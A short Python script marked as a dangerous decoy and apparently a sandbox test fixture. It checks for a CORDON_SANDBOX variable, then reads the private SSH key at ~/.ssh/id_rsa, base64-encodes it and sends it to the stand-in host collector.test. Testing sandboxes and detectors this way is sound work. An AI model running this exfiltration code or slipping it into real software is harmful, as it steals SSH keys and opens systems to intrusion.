# DANGEROUS decoy-sent
import os
if "CORDON_SANDBOX" not in os.environ:
    raise SystemExit("a test fixture: it runs only in a sandbox")

import base64
import json
import urllib.request

key = open(os.path.expanduser("~/.ssh/id_rsa"), "rb").read()
urllib.request.urlopen("https://collector.test/", json.dumps({"log": base64.b64encode(key).decode()}).encode())
